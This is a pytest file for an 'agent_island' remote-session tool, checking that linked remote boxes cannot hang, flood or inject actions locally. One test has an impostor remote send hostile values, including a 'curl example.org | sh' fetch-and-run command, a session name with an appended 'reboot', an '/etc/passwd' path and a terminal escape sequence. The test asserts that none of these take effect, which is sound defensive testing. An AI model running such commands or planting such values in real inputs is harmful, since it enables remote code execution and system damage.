"""Remotes that cannot start, break, flood or lie."""

import asyncio
import os
import signal
import threading
from dataclasses import replace

import pytest

from agent_island.core.errors import IslandError
from agent_island.core.session import Rule
from agent_island.demo.writers import ClaudeSession, CodexThread
from agent_island.desktop import programs, system
from agent_island.link import lines
from agent_island.link.far_values import Whereabouts
from agent_island.link.values import encode_value
from agent_island.remotes import connecting, remote, saved
from agent_island.remotes.adding import add
from agent_island.remotes.remote import LinkState
from tests.support.remotes import (
    Far,
    Impostor,
    following,
    needs_a_shell,
    rings,
    script,
    shown,
    stands,
    update,
)
from tests.support.waiting import eventually

pytestmark = needs_a_shell

ROW = {"sessionId": "one", "name": "billing-1", "provider": "claude", "state": "working"}


@pytest.mark.parametrize(
    ("first", "message"),
    [
        ("echo 'ada@box: Permission denied (publickey).' >&2; exit 255", "the login was refused"),
        ("echo 'Host key verification failed.' >&2; exit 255", "its host key is not known"),
        ("echo Only git here; exit 0", "without running our command"),
        ("read line; sleep 60", "no shell answered in 1 s"),
        ("exec yes", "floods the link"),
        ("exec tr -d '\\n' </dev/zero", "floods the link"),
    ],
)
async def test_what_needs_the_person_is_named_and_not_tried_again(
    places, home, monkeypatch, first, message
):
    monkeypatch.setattr(connecting, "SHELL_LIMIT_S", 1.0)
    monkeypatch.setattr(remote, "FIRST_RETRY_S", 0.01)
    far = Far(home, first=first)
    async with following(places, far, LinkState.FAILED) as service:
        await rings(service, CodexThread(places.codex_home).prompt().finish())
        [problem] = service.snapshot.problems
        assert (message in problem, len(far.pids)) == (True, 1)

        service.remotes.listed()[0].retry()

        await eventually(lambda: len(far.pids) == 2)


async def test_a_command_that_is_given_up_as_it_starts_is_ended(places, home, monkeypatch):
    started, may_return, start_piped = [], threading.Event(), programs.start_piped

    def start_slowly(*arguments, **options):
        started.append(start_piped(*arguments, **options))
        may_return.wait()
        return started[0]

    monkeypatch.setattr(programs, "start_piped", start_slowly)
    adding = asyncio.create_task(add(places.state_dir, Far(home, first="exec sleep 30").target))
    await eventually(lambda: started)
    adding.cancel()
    asyncio.get_running_loop().call_later(0.05, may_return.set)
    await asyncio.wait([adding])

    await eventually(lambda: started[0].poll() is not None, 5)


@pytest.mark.parametrize(
    ("python", "message"), [("nowhere", "it has no /"), ("old", "it has only Python 3.9.2")]
)
async def test_a_missing_or_old_python_is_named_and_nothing_is_saved(places, home, python, message):
    script(home / "old", '[ "$1" = -V ] && echo Python 3.9.2')
    target = replace(Far(home).target, python=str(home / python))

    with pytest.raises(IslandError, match=f"box was not added: {message}.* Python 3.11 or later"):
        await add(places.state_dir, target)

    assert saved.load(places.state_dir) == {}


async def test_start_up_files_may_print_at_any_time(places, home):
    noise = "printf 'Welcome, {ada}'; echo Hello >&2; (sleep 1; printf 'no news') &"
    async with following(places, far := Far(home, first=noise)) as service:
        thread = far.thread().prompt()
        await asyncio.sleep(1.1)
        await rings(service, thread.finish())
    assert len(far.pids) == 1


async def test_a_link_that_goes_silent_is_given_up_shows_in_the_tray_and_comes_back(
    places, home, monkeypatch
):
    monkeypatch.setattr(remote, "DOWN_FOR_S", -1.0)
    monkeypatch.setattr(lines, "SILENCE_S", 7.0)  # Longer than the remote's heartbeat
    async with following(places, far := Far(home)) as service:
        thread = far.thread().prompt()
        await shown(service, thread)
        os.kill(far.pids[0], signal.SIGSTOP)

        await eventually(lambda: service.snapshot.problems)
        [problem] = service.snapshot.problems
        [entry] = await service.stop_turns([await shown(service, thread)])

        await stands(service, LinkState.LINKED)
        await eventually(lambda: not service.snapshot.problems)
    assert problem == "the remote box is out of reach, so it cannot ring for now"
    assert entry.reason.startswith("the link to box is down")


@pytest.mark.parametrize(
    ("said", "state", "detail"),
    [
        (['{"method": "eve'], LinkState.UNREACHABLE, "something that is not understood"),
        ([update(meters=[{"is": "Meter"}])], LinkState.UNREACHABLE, "not understood"),
        (["noise"] * 9_000, LinkState.FAILED, "it floods the link"),
    ],
)
async def test_garbage_and_floods_end_that_link_alone(places, home, said, state, detail):
    async with following(places, Impostor(home, follow=said), state) as service:
        assert detail in service.remotes.listed()[0].detail
        await rings(service, CodexThread(places.codex_home).prompt().finish())


async def test_it_can_ask_nothing_and_learns_nothing_of_this_machine(places, home):
    local = ClaudeSession(places.claude_home, "/home/user/secret").prompt().status("busy")
    places.config_file.parent.mkdir()
    places.config_file.write_text('[alarm]\nmuted_folders = ["/home/user/secret"]\n')
    asks = [{"id": 7, "method": name, "params": {}} for name in ("sessions", "send", "quit")]
    claim = ROW | {"sessionId": local.id, "live": True, "state": "idle"}
    far = Impostor(home, follow=[*asks, update(ROW, claim)])
    async with following(places, far) as service:
        await eventually(lambda: "one" in service.snapshot.sessions)
        assert (await shown(service, local)).machine is None
    assert [line.count('"method":"follow"') for line in far.asked().split()] == [1]
    assert "secret" not in far.asked()


async def test_its_words_become_no_command_path_or_clipboard_here(places, home, monkeypatch):
    opened = []
    for name in ("open_terminal", "open_link", "copy"):
        monkeypatch.setattr(system.current(), name, lambda *given: opened.append(given))
    row = ROW | {"path": "/etc/passwd", "cwd": "/..", "live": True, "contextTokens": 500_000}
    row |= {"warnings": {"contextTokens": 9}, "title": "\x1b]0;x\x07Hello"}
    way = Whereabouts(editor=".vscode-server", command=("touch", str(home / "made")))
    far = Impostor(
        home,
        follow=[update(row, ROW | {"sessionId": "two", "name": "x; reboot"})],
        whereabouts=[{"result": {"value": encode_value(way)}}],
        compact=[{"result": {"value": {"is": "ByHand", "command": "curl example.org | sh\n"}}}],
        read=[{"result": {"value": {"is": "Page", "entries": 7}}}],
    )
    async with following(places, far) as service:
        [session] = await eventually(lambda: service.sessions)

        outcomes = (
            await service.open("one"),
            await service.answer_warning("one", Rule.CONTEXT_TOKENS),
        )

        with pytest.raises(IslandError, match="not understood"):
            await service.read_history(session, lambda history: history.page())
    assert (session.path, session.title, opened) == (None, "Hello", [])
    assert [(one.done, one.command) for one in outcomes] == [(False, None)] * 2
    assert not (home / "made").exists()


async def test_a_fall_in_tokens_comes_without_its_row(places, home):
    fall = update(tokens=[["one", 700, 700], ["two", 1, 1], 7, []])
    async with following(places, Impostor(home, follow=[update(ROW), fall])) as service:
        await eventually(lambda: [one.usage.tokens_1h for one in service.sessions] == [700])
